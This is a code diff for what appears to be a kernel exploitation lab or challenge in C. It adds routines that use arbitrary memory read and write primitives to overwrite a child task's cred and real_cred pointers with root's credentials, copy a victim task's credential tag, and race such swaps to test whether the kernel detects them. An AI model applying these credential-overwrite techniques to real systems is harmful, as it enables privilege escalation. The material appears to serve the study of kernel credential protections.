@@ -14,6 +14,7 @@
 #include <unistd.h>
 
 #include "credentials.h"
+#include "damage.h"
 
 #define VICTIM lab.challenge.victim_task
 
@@ -38,6 +39,8 @@ int inject(void)
 	return !approve(lab.challenge.value);
 }
 
+static pid_t child;
+
 /* The child is asleep while its parent changes it, and makes no call in between. */
 static int change_a_sleeping_child(void (*change)(uint32_t task), int (*then)(void))
 {
@@ -46,10 +49,11 @@ static int change_a_sleeping_child(void (*change)(uint32_t task), int (*then)(vo
 
 	if (pipe(to_child) || pipe(to_parent))
 		return 1;
-	if (!fork()) {
+	if (!(child = fork())) {
 		ioctl(lab_device, LAB_BRIEF, &lab);
 		write(to_parent[1], &lab.own_task, sizeof(lab.own_task));
 		read(to_child[0], &task, 1);
+		damage_done();
 		_exit(then());
 	}
 	read(to_parent[0], &task, sizeof(task));
@@ -65,6 +69,22 @@ static void copy_pointers_and_tag(uint32_t task)
 
 	for (int i = 0; i < 3; i++)
 		poke(task + fields[i], peek(VICTIM + fields[i]));
+
+	/* A process ID would make a poor context. It is the one number that stands twice in a row.
+	 */
+	for (uint32_t field = 0; field < lab.task_cred; field += 4) {
+		if (peek(task + field) == (uint32_t)child &&
+		    peek(task + field + 4) == (uint32_t)child) {
+			poke(task + field, peek(VICTIM + field));
+			poke(task + field + 4, peek(VICTIM + field + 4));
+		}
+	}
+}
+
+static void copy_pointers(uint32_t task)
+{
+	poke(cred_pointer_of(task), roots_cred());
+	poke(task + lab.task_real_cred, roots_cred());
 }
 
 static int ask_for_approval(void)
@@ -77,6 +97,11 @@ int swap_with_the_tag(void)
 	return change_a_sleeping_child(copy_pointers_and_tag, ask_for_approval);
 }
 
+int swap_both(void)
+{
+	return change_a_sleeping_child(copy_pointers, ask_for_approval);
+}
+
 /* The two below return 0 if the kernel did not notice. */
 
 int swap_real_cred(void)
@@ -85,6 +110,7 @@ int swap_real_cred(void)
 
 	poke(pointer, roots_cred());
 	poke(pointer, ours);
+	damage_done();
 	return 0;
 }
 
@@ -100,6 +126,7 @@ int swap_during_a_call(void)
 		ioctl(lab_device, LAB_BRIEF, &lab);
 		write(ends[1], &lab.own_task, sizeof(lab.own_task));
 		usleep(20000);
+		damage_done();
 		for (;;)
 			continue;
 	}
@@ -110,6 +137,11 @@ int swap_during_a_call(void)
 	usleep(25000);
 	poke(cred_pointer_of(task), ours);
 	return 0;
+}
+
+int print_own_tag(void)
+{
+	return printf("%#x\n", peek(lab.own_task + lab.task_cred_tag)) < 0;
 }
 
 static void *nap(void *unused)
